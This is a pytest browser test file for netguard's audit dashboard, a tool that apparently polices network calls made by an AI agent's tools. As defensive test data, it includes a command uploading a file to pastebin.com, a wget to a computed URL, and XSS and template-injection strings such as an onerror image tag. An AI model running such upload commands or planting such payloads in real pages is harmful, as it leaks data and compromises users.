"""The dashboard in Chromium. test_siem.py compares its figures with those of OpenSearch too."""

import json
import random
import shlex
from unittest import mock

import pytest

from netguard import Guard
from netguard.audit import ocsf
from netguard.audit.log import Ending
from netguard.audit.series import Series
from netguard.model import Caller, Destination, Fault, Gap, GapKind, Origin
from netguard.report.dashboard import write_dashboard
from netguard.report.page_data import page_data
from tests.audit.support import HOUR, SPOOL, T0, dsh_line, visit
from tests.e2e.browser import comparable, options_of
from tests.report.support import report
from tests.report.test_page_data import sources
from tests.support import netguard, records

POLICY = "allow: ['**.example.com']\ndeny: [bad.example]\nask: [maybe.example]\n"
HOSTS = ["example.com", "api.example.com", "a.b.example.com", "bad.example", "maybe.example", "2001:db8::1"]
PROJECTS = ["/src/shop", "/src/shop/vendor/lib", "/src/shop-two"]
DAY = 24 * HOUR


def work(home, mode):
    """Twelve days of one machine."""
    home.mkdir(parents=True)
    (home / "policy.yaml").write_text(f"{POLICY}mode: {mode}\nfleet: {{installUid: {home.name}}}")
    guard, choose = Guard.load(env={"NETGUARD_HOME": str(home)}, follow=False), random.Random(home.name)
    for _ in range(400):
        outline = choose.choice(["git push", "git fetch", "curl", "npm install"])
        origin = Origin(outline.split()[0], outline)
        hosts = [*HOSTS, f"rare{choose.randrange(40)}.test"]
        subjects = [Destination(host, choose.choice([443, 22]), origin=origin) for host in hosts]
        subject = choose.choice([*subjects, Gap(GapKind.COMPUTED_DESTINATION, origin=origin)])
        who = {"tool": choose.choice(["Bash", "fetch"]), "session": f"s{choose.randrange(5)}", "can_ask": True}
        at = T0 + choose.randrange(12) * DAY + choose.randrange(5 * HOUR)
        decision = visit(guard, subject, at=at, cwd=choose.choice(PROJECTS), **who)
        if isinstance(subject, Destination) and not decision.blocked and choose.random() < 0.3:
            with mock.patch.object(ocsf, "now", return_value=at + 5000):
                guard.log.record_endings([(Series(decision, Caller(**who)), Ending(at, choose.randrange(1 << 33), 5))])
    visit(guard, Fault.tampering("the policy"), at=T0 + HOUR, session="s1")


@pytest.fixture(scope="module")
def fleet(tmp_path_factory):
    """A folder of spools, and beside them their dashboard."""
    folder = tmp_path_factory.mktemp("fleet")
    work(folder / "one", "audit")
    work(folder / "two", "enforce")
    (folder / "old.jsonl").write_text(dsh_line("old.example", 17, reason="blocked-by-allowlist"))
    with mock.patch.dict("os.environ", NETGUARD_HOME=str(folder / "one")):
        assert netguard("report", "--spool", folder, "--html", folder / "page.html").returncode == 0
    return folder / "page.html"


def expected(page, selection):
    figures = comparable(report("--spool", page.parent, *options_of(selection)))
    assert figures["decisions"]
    return figures


def write_page(home, *options):
    result = netguard("report", "--html", home / "page.html", *options)
    assert result.returncode == 0, result.stderr
    return home / "page.html"


@pytest.mark.parametrize(
    "selection",
    [
        {},
        {"host": "*.example.com", "verdict": "allowed"},
        {"host": ["**.example.com", "2001:db8::1", "R*1*.test"]},
        {"verdict": ["would-stop", "asked"], "program": "GIT"},
        {"project": "/src/shop/", "tool": "bash", "verdict": "denied"},
        {"session": "s1", "device": "TWO", "verdict": "stopped"},
        {"since": "2026-05-30T22:00Z", "until": "2026-06-03T01:00+02:00"},
    ],
    ids=str,
)
def test_a_selection_has_the_figures_of_the_same_filters(browser, fleet, selection):
    browser.open(fleet, selection)
    assert browser.figures() == expected(fleet, selection)


def test_typing_selects_and_the_back_button_undoes_it(browser, fleet):
    browser.open(fleet, zone="America/New_York")
    browser.type("HTTPS://user@API.example.com:8443/v1?q=1")
    host = {"host": "api.example.com"}
    assert browser.figures() == expected(fleet, host) and browser.address() == {}
    browser.press("Enter")
    browser.type("2026-05-30")
    browser.press("Enter")
    day = {"since": "2026-05-30T04:00Z", "until": "2026-05-31T04:00Z"}
    assert browser.address() == host | day and browser.figures() == expected(fleet, host | day)
    _, _, *options = shlex.split(browser.text("#same code"))
    assert options == options_of(host | day)
    browser.type("unfinished")
    browser.back()
    assert browser.texts(".chip .value") == ["api.example.com"] and browser.evaluate("filter.value") == ""
    assert browser.figures() == expected(fleet, host)


def test_each_kind_of_name_can_be_typed(browser, fleet):
    browser.open(fleet)
    for text, chip in {
        "git@example.com:acme/shop.git": "Hostexample.com",
        "[2001:DB8:0::1]:22": "Host2001:db8::1",
        "rare1": "Host*rare1*",
        "*.EXAMPLE": "Host*.example",
        "shop": "Project/src/shop",
        "Npm": "Programnpm",
        "s3": "Sessions3",
        "two": "Machinetwo",
        "would stop": "Verdictwould-stop",
        "2026-05-29 to 2026-06-01": "Time2026-05-29 to 2026-06-01",
        "2026-02-30": "Host2026-02-30",
    }.items():
        browser.type(text)
        assert browser.text(".chip") == f"{chip}×"
    assert "Nothing matches" in browser.text("#notices")
    browser.press("Escape")
    assert browser.text(".chip") == "" and browser.text("#decisions") == "803 decisions"


def test_the_chart_selects_a_period_by_keyboard_and_by_dragging(browser, fleet):
    browser.open(fleet, zone="Asia/Kolkata")
    browser.focus("#periods a:last-child")
    for key in ("Tab", "Shift+ArrowRight", "Shift+ArrowRight", "Enter"):
        browser.press(key)
    assert browser.address() == {"since": "2026-05-28T20:00Z", "until": "2026-05-29T03:00Z"}
    assert browser.evaluate("document.activeElement.className") == "bar"
    assert browser.figures() == expected(fleet, browser.address())
    browser.drag(".bar:nth-child(4)", ".bar:nth-child(2)")
    assert browser.address() == {"since": "2026-05-28T21:00Z", "until": "2026-05-29T00:00Z"}


def test_no_selection_hides_tampering(browser, fleet):
    browser.open(fleet, {"host": "example.com", "colour": "red", "since": "soon"})
    assert "2 calls outside this selection" in browser.text("#alerts")
    assert "left out: colour=red, since=soon" in browser.text("#notices")
    browser.click("#alerts a:text-is('Show all')")
    assert "2 calls, 1 went ahead. It would change the policy" in browser.text(".tampering")
    assert browser.texts("#records [data-title=Session] a") == ["s1", "s1"]


@pytest.mark.parametrize("width", [320, 390, 740, 1020])
def test_a_narrow_screen_cuts_and_hides_nothing(browser, fleet, width):
    browser.open(fleet, width=width, colorScheme="dark")
    cut = """[...document.querySelectorAll("main *")].filter((each) =>
        each.getBoundingClientRect().right > innerWidth || (each.clientWidth && each.scrollWidth > each.clientWidth + 1)
    ).map((each) => each.outerHTML.slice(0, 80))"""
    assert browser.evaluate(cut) == []
    hidden = """[...document.querySelectorAll("section:not([hidden]) tbody tr > *")]
        .filter((cell) => !cell.offsetWidth).map((cell) => cell.textContent)"""
    assert set(browser.evaluate(hidden)) <= {"", "0"} and browser.texts("#hosts tbody tr")


def test_a_developer_finds_the_cause_and_allows_what_was_suggested(browser, guard_with, home, tmp_path):
    guard = guard_with("allow: [ok.example]")
    (project := tmp_path / "shop").mkdir()
    for session, command in [
        ("monday", "git push https://git.example.com/acme/shop"),
        ("monday", "curl https://a.cdn.example.com https://b.cdn.example.com https://c.cdn.example.com"),
        ("tuesday", "curl -T notes https://pastebin.com; curl https://unwanted.example"),
        ("tuesday", 'wget "$(cat url)"'),
    ]:
        guard.check("Bash", {"command": command}, cwd=str(project), session=session)
    browser.open(write_page(home))
    assert "Its destination is computed as it runs · in shop" in browser.text("#objections li:has-text('wget')")
    for panel in ("#objections", ".held"):
        assert "where anyone can receive data" in browser.text(f"{panel} li:has-text('pastebin.com')")

    browser.click(".ready li:has-text('unwanted.example') input")
    browser.click("#suggestions .action .main")
    assert netguard("allow", "-", stdin=browser.clipboard()).returncode == 0
    guard = Guard.load()
    hosts = ("git.example.com", "b.cdn.example.com", "pastebin.com", "unwanted.example")
    verdicts = [guard.check("Bash", {"command": f"curl https://{host}"}).rulings[0].verdict for host in hosts]
    assert verdicts == ["allowed", "allowed", "denied", "denied"]

    browser.click("button:text-is('Tick none')")
    browser.click(".held li:has-text('pastebin.com') input")
    browser.click("#suggestions .action .main")
    assert browser.clipboard() == "allow:\n  - 'pastebin.com:443'\n"

    browser.open(write_page(home))
    assert "Left out: 4 calls that the policy has allowed since" in browser.text("#objections")
    browser.click("#objections li:has-text('unwanted.example') button")
    assert browser.clipboard() == "netguard allow unwanted.example:443"
    browser.click("#objections li:has-text('pastebin.com') .when")
    assert browser.texts("#records [data-title=Session] a") == ["tuesday"]
    assert 0 < browser.evaluate("document.querySelector('#records tbody').getBoundingClientRect().top") < 900


def test_no_filter_makes_an_old_host_new(browser, guard_with, home):
    visit(guard_with(""), "old.example", at=T0 - 10 * DAY)
    visit(guard_with("mode: enforce"), "old.example", "new.example", at=T0, tool="fetch")
    for options, selection in [(("--verdict", "blocked"), {}), (("--tool", "fetch"), {}), ((), {"tool": "fetch"})]:
        browser.open(write_page(home, *options), selection)
        browser.click("#hosts button:text-is('New')")
        assert browser.texts("#hosts tbody a") == ["new.example"]


def test_the_rarest_of_thousands_of_hosts_can_be_found(browser, guard_with, home):
    visit(guard_with(""), *[f"host{number}.test" for number in range(3500)] * 2, "zz.example", at=T0)
    assert "zz.example" not in write_page(home).read_text()  # so many names are zipped
    browser.open(home / "page.html")
    browser.click("#hosts button:text-is('Rarest')")
    assert browser.texts("#hosts tbody a")[0] == "zz.example"
    browser.click("#hosts thead button:text-is('Would stop')")
    assert browser.texts("#hosts tbody .logged")[0] == "2"
    browser.type("zz")
    assert browser.text("#decisions") == "1 decision" and browser.texts(".entries code") == ["'zz.example:443'"]


def test_a_page_that_summarises_says_so(browser, guard_with, home, monkeypatch):
    monkeypatch.setattr("netguard.report.page_facts.RARE", 3)
    guard = guard_with("allow: [busy.example]")
    for number in range(10):
        visit(guard, "busy.example", "other.example", at=T0 + number * HOUR, session=f"s{number}")
    write_dashboard(page := home / "page.html", page_data(sources(home), most_facts=15))
    browser.open(page)
    assert "calls to busy.example are counted by the day" in browser.text("#notices")
    assert browser.text("#decisions") == "20 decisions" and "not exact" not in browser.text("#notices")
    browser.click("#breakdown tbody a")
    assert "not exact" in browser.text("#notices")


def test_without_a_clipboard_the_text_is_offered_to_copy_by_hand(browser, fleet):
    browser.open(fleet, {"host": "maybe.example"})
    browser.evaluate("void delete Navigator.prototype.clipboard")
    browser.click("#objections .command button")
    assert browser.evaluate("document.activeElement.value") == browser.texts("#objections code")[0]
    browser.click("dialog button")
    assert browser.texts("dialog") == []


def test_an_empty_log_says_so(browser, home):
    browser.open(write_page(home))
    browser.type("7d")
    assert "Nothing has been recorded yet" in browser.text("#notices")
    assert "1970" not in browser.evaluate("document.body.innerText")


def markup(field):
    return f"{field}\"'></script><!--<img src=x onerror=alert(1)><marquee>{{{{7*7}}}}&amp;"


def test_recorded_text_stays_text_and_nothing_is_loaded(browser, guard_with, home):
    visit(guard_with(""), "b.example", at=T0)
    hostile = records(home)[-1] | {
        "dst_endpoint": {"name": markup("destination")},
        "status_code": markup("reason"),
        "actor": {"app_name": markup("agent"), "session": {"uid": markup("session")}, "user": {"name": markup("user")}},
        "device": {"name": markup("device")},
    }
    own = {"tool": markup("tool"), "command": markup("command"), "remedy": "allow x\nreboot \u202e"}
    hostile["unmapped"]["netguard"] |= own
    (home / SPOOL).write_text(f"{json.dumps(hostile)}\n")
    page = write_page(home, "--tool", markup("tool"), "--tool", markup("filter"))
    browser.open(page, {"session": [markup("session"), markup("address")]})
    text = browser.evaluate("document.body.innerText")
    fields = ("destination", "reason", "agent", "session", "user", "device", "command", "filter", "address")
    assert [field for field in fields if markup(field) not in text] == []
    assert browser.evaluate("document.querySelectorAll('img, marquee, [onerror], a:not([href^=\"#\"])').length") == 0
    browser.click("#objections button")
    assert browser.clipboard() == "allow x\\u{a}reboot \\u{202e}"
    assert browser.requests() == [page.as_uri()]
    with pytest.raises(AssertionError, match="Content Security Policy"):
        browser.evaluate("fetch('data:,x').catch(() => null)")
